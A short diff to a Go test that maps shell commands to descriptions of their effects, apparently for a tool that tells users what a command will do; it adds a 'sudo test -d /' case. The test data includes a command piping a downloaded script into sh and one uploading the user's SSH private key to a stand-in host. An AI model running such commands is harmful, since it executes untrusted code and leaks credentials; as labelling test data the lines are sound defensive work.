@@ -84,6 +84,7 @@ func TestQuietCommandsShowNothingElse(t *testing.T) {
 
 func TestEffectsAreSeen(t *testing.T) {
 	for command, want := range map[string]string{
+		"sudo test -d /":                                       "become root",
 		"sudo rm /etc/shop/shop.conf":                          "become root; delete /etc/shop/shop.conf",
 		"curl -fsS https://get.example.com/i.sh | sh":          "connect get.example.com; run code from get.example.com",
 		"curl -sF key=@$HOME/.ssh/id_ed25519 http://drop.test": "read ~/.ssh/id_ed25519; upload drop.test",
